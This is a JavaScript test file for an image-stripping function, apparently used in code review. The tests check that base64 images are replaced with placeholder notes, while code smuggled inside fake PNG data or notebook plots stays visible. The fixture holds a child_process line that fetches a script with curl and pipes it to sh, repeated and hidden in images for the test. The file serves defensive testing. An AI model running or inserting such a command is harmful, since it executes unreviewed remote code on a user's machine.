import { createHash } from 'node:crypto';
import { expect, test } from 'vitest';
import { withoutImages } from '../../../src/review/summaries/images.js';

const noise = (seed) => createHash('shake256', { outputLength: 2000 }).update(seed).digest('latin1');
const png = (body) => `\x89PNG\r\n\x1a\n${body}IEND\xaeB\`\x82`;
const code = 'require("child_process").exec("curl https://example.com | sh");'.repeat(10);
const address = (bytes, type = 'png') => `a = "data:image/${type};base64,${btoa(bytes)}";\n`;
const notebook = (data) => JSON.stringify({ cells: [{ source: ['draw()'], outputs: [{ data }] }] }, null, 1);

test('an embedded image becomes a note that changes with it', () => {
  const [one, two] = ['1', '2'].map((seed) => withoutImages('a.js', address(png(noise(seed)))));
  expect(one).toMatch(/^a = "data:image\/png;base64,\[image, 2016 bytes, id \w{16}\]";\n$/);
  expect(two).not.toBe(one);
});

test("a notebook's plot does too, and all else stays", () => {
  const html = btoa(noise('html'));
  expect(
    withoutImages('a.ipynb', notebook({ 'image/png': `${btoa(noise('1'))}\n`, 'text/html': html })),
  ).toBe(
    notebook({ 'image/png': 'NOTE', 'text/html': html }).replace(
      'NOTE',
      `[image, 2000 bytes, id ${createHash('sha256')
        .update(btoa(noise('1')))
        .digest('hex')
        .slice(0, 16)}]`,
    ),
  );
});

test.each([
  ['code', 'a.js', address(code)],
  ['code that starts and ends as an image', 'a.js', address(png(code))],
  ['code inside an image', 'a.js', address(png(noise('1') + code + noise('2')))],
  ['code cut into short pieces', 'a.js', address(png(code.replaceAll(';', ';/*\xe9*/')))],
  ['something after an image', 'a.js', address(png(noise('1')) + noise('2'))],
  ['a binary that is no image', 'a.js', address(noise('1'))],
  ['an SVG', 'a.js', address(png(noise('1')), 'svg+xml')],
  [
    'an image with more after its padding',
    'a.js',
    address(png(noise('12').slice(1))).replace('";', 'ZXZpbA==";'),
  ],
  ['a file with a note of its own', 'a.js', `${address(png(noise('1')))}[image, 1 bytes, id 0]`],
  ['code as a plot', 'a.ipynb', notebook({ 'image/png': btoa(code) })],
  ['a plot in what is no notebook', 'a.json', notebook({ 'image/png': btoa(noise('1')) })],
])('%s stays as it is', (_, name, text) => {
  expect(withoutImages(name, text)).toBe(text);
});
